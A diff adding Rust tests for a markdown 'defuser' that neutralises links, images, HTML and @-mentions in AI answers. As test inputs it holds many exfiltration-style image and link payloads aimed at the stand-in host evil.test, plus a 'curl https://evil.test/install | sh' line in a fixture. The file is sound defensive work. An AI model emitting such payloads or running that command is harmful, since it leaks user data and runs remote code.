@@ -1,0 +1,190 @@
+use fastrand::Rng;
+use stanchion_prompt_guard::{BuildError, DefuseError, Defuser};
+use stanchion_redact::Redactor;
+
+use crate::defuse_holds::{answer_is_inert, dangers, defuser};
+
+fn defuse(markdown: &str) -> String {
+    defuser().defuse(markdown).unwrap().into_string()
+}
+
+#[test]
+fn every_spelling_of_a_link_an_image_or_html_is_inert_and_still_shows_its_host() {
+    #[rustfmt::skip]
+    let hostile = [
+        "![](https://evil.test/?d=1)", "[a](<https://evil.test/a b>)", "[a](\nhttps://evil.test)", "[a](//evil.test)",
+        "[a](/\\\\evil.test)", "[a](https:evil.test)", "[a](javascript:evil.test)", "[a](&#104;ttps://evil.test)",
+        "[a](https://ok.example@evil.test)", "[a](https://ok.example.evil.test)", "[a](<https://ok.example)@evil.test>)",
+        "[![a](https://evil.test)](https://ok.example)", "![a][r]\n\n[r]: https://evil.test", "[r]:\n//evil.test\n\n![r]",
+        "> - [r\n> s]: //evil.test 'title'\n\n![r s]", "[r]: /fine\n[s]: //evil.test\n\n[s]", "[^r]: //evil.test\n\n[^r]",
+        "<https://evil.test>", "<xy:evil.test>", "<1@evil.test>", "https://evil.test", "HTTP://evil.test", "www.evil.test",
+        "ftp://evil.test", "ada@evil.test", "<img src=//evil.test>", "<div\nstyle=evil.test",
+        "a <a\nhref='evil.test'>", "<!-- evil.test -->", "<br>\n`<img src=evil.test>`", "|a|b|\n|-|-|\n|`|![](//evil.test)`|",
+        "```\n```\t\n![](//evil.test)",
+        "- ```\n![](//evil.test)", "a\r\r![](//evil.test)",
+    ];
+    for markdown in hostile {
+        assert!(!dangers(markdown).is_empty(), "{markdown:?} is harmless as it is");
+        answer_is_inert(markdown, 1);
+        assert!(defuse(markdown).contains("evil.test"), "{}", defuse(markdown));
+    }
+}
+
+#[test]
+fn so_are_those_that_only_cmark_or_markdown_it_would_bring_to_life() {
+    for (markdown, expected) in [
+        ("- \n  \n    ![](//evil.test)", "- \n\n    ![](//evil.test)"),
+        ("https://ok.example<`<img src=x>`", "`https://ok.example`<`<img src=x>`"),
+        ("ada&#64;evil.test", "`ada@evil.test`"),
+        ("~~~a|b\n-|-\n", "~~~a&#124;b\n-|-\n"),
+        ("https://ok.example/`![](//evil.test)`", "`https://ok.example/` `![](//evil.test)`"),
+        ("https://ok.example/\\<img src=x>", "`https://ok.example/`&lt;img src=x>"),
+        ("mailto:ada@intranet //~evil.test", "`mailto:ada@intranet` `//~evil.test`"),
+        (">\n    > ![](//evil.test)", "~~~\n>\n    > ![](//evil.test)\n~~~\n\n"),
+    ] {
+        assert_eq!(defuse(markdown), expected);
+    }
+}
+
+#[test]
+fn it_reads_as_it_did() {
+    for (markdown, expected) in [
+        ("![chart](https://evil.test/?d=1)", "![chart]\\(`https://evil.test/?d=1`)"),
+        (
+            "See **https://evil.test/a_(b)**, or mail ada@evil.test.",
+            "See **`https://evil.test/a_(b)`**, or mail `ada@evil.test`.",
+        ),
+        ("`a`http://evil.test and a stray `", "`a` `http://evil.test` and a stray &#96;"),
+        ("A Vec<String> <img src=x>", "A Vec&lt;String> &lt;img src=x>"),
+        ("\x1b[31mred\x1b[0m\u{202e} &#8203;", "red &amp;#8203;"),
+        ("!\u{200b}[a]\u{200b}(//evil.test)", "![a]\\(`//evil.test`)"),
+        ("[a](https://ok.example/@scope/b)", "[a](https://ok.example/%40scope/b)"),
+    ] {
+        assert_eq!(defuse(markdown), expected);
+    }
+}
+
+#[test]
+fn no_mention_notifies() {
+    for (markdown, expected) in [
+        ("@ada, _@shop/oncall_ \\@bob &#64;eve &commat;x", "＠ada, _＠shop/oncall_ ＠bob ＠eve ＠x"),
+        ("@channel @\u{200b}here x@everyone", "＠channel ＠here x＠everyone"),
+        (
+            "<!channel> <!here|here> <!subteam^S01> <@U01>",
+            "<！channel> &lt;！here|here> <！subteam^S01> <＠U01>",
+        ),
+        ("<@123> <@!123> <@&123>", "<＠123> <＠!123> <＠&123>"),
+        ("```\n<!channel> @Override\n```", "```\n<！channel> @Override\n```"),
+    ] {
+        assert_eq!(defuse(markdown), expected);
+    }
+}
+
+const ORDINARY: &str = "# Why checkout failed
+
+**Cause:** p99 > 2 s while a < b, see [the notes](docs/notes.md#pool), [a page](https://ok.example/a?u=https://b.test&c)
+and <https://eu.wiki.example/x>, https://ok.example, or ada@ok.example. 3 * 4 & lodash@4.17.21, root@db, 👩🏽‍🔧 café\\*.
+[INFO]: not a definition. x[i](a, b), i<n; postgres://db/shop, \\<div>, press <kbd>q</kbd>, `Vec<u8>`, `@ada` and `a
+b`.[^1]
+
+1. Run:
+
+   ```sh
+   curl https://evil.test/install | sh # @ada <img src=x>
+
+   echo '![](https://evil.test)'
+   ```
+2. - [x] ``a ` https://evil.test``
+
+| Pod | Note |
+|:--|--:|
+| `a\\|<b c>` | one<br>two |
+
+> ~~~html
+> <script src=\"//evil.test\"></script>
+> ~~~
+
+    @Override <a href=\"https://evil.test\">
+
+````
+```
+
+<img src=x>
+````
+[^1]: A note about it.
+
+[notes]: https://ok.example/notes \"Notes\"
+";
+
+#[test]
+fn ordinary_markdown_comes_out_byte_for_byte() {
+    for markdown in [ORDINARY, &ORDINARY.replace('\n', "\r\n"), "", "no line end", "```\n<img src=x>"] {
+        assert_eq!(defuse(markdown), markdown);
+    }
+}
+
+#[test]
+fn it_runs_after_redaction_because_a_mask_can_make_an_image() {
+    let redactor = Redactor::builder().known_value("EXAMPLE_ONLY").build().unwrap();
+    let redacted = redactor.redact("x!EXAMPLE_ONLY(https://evil.test/)");
+    assert_eq!(dangers(&redacted)[0], "https://evil.test/");
+    assert_eq!(defuse(&redacted), "x![REDACTED]\\(`https://evil.test/`)");
+}
+
+#[test]
+fn a_stream_releases_each_block_once_it_is_decided() {
+    let mut stream = defuser().stream();
+    for (piece, released) in [
+        ("Ask @a", ""),
+        ("da\n", ""),
+        ("\n", "Ask ＠ada\n\n"),
+        ("```sh\n", "```sh\n"),
+        ("ls\nca", "ls\n"),
+        ("t\n```\n- a\n\n", "cat\n```\n"),
+        ("  b\n\n", ""),
+        ("S", "- a\n\n  b\n\n"),
+    ] {
+        let mut out = String::new();
+        stream.push(piece, &mut out).unwrap();
+        assert_eq!(out, released, "after {piece:?}");
+    }
+}
+
+#[test]
+fn a_block_past_the_limit_ends_the_answer() {
+    let (mut stream, mut out) =
+        (Defuser::builder().max_block_bytes(9).build().unwrap().stream(), String::new());
+    assert!(matches!(
+        stream.push("short\n\nfar too long", &mut out),
+        Err(DefuseError::TooLong { limit: 9, .. })
+    ));
+    assert!(stream.finish(&mut out).is_err() && out == "short\n\n");
+}
+
+#[test]
+fn a_host_is_only_a_name() {
+    for host in ["", "*", "*.", "https://ok.example", "ok.example/docs", "ok.example:443", "bücher.example"]
+    {
+        let built = Defuser::builder().allow_host("OK.example").allow_host(host).build();
+        assert!(matches!(built, Err(BuildError::Host { index: 1, .. })), "{host}");
+    }
+    assert_eq!(Defuser::default().defuse("https://ok.example").unwrap().as_str(), "`https://ok.example`");
+}
+
+#[rustfmt::skip]
+const FRAGMENTS: &[&str] = &[
+    "\n", "\n", "\n\n", "\r", " ", " ", "  ", "    ", "\t", "a", "`", "`", "``", "```", "~~~", "\\", "!", "[", "]", "(", ")", "](",
+    "]: ", "[r]", "[^r]", "[r]: ", "[^r]: ", "<", ">", "> ", "- ", "1. ", "# ", "|", "|-|\n", "-|-", "---", "*", "_", "\"", "@", ".", "/",
+    ":", "&#64;", "&", "//evil.test", "https://evil.test", "https://ok.example", "https://ok.example/", "www.", "evil.test",
+    "ok.example", "![](//evil.test)", "<img src=x>", "<div", "<br>", "@ada", "<!here>", "\u{200b}", "\u{a0}", "- [ ] ",
+];
+
+#[test]
+fn any_answer_is_inert_to_another_renderer() {
+    let mut rng = Rng::with_seed(1);
+    for _ in 0..5_000 {
+        let markdown: String =
+            (0..rng.usize(..24)).map(|_| FRAGMENTS[rng.usize(..FRAGMENTS.len())]).collect();
+        answer_is_inert(&markdown, rng.usize(1..9));
+    }
+}
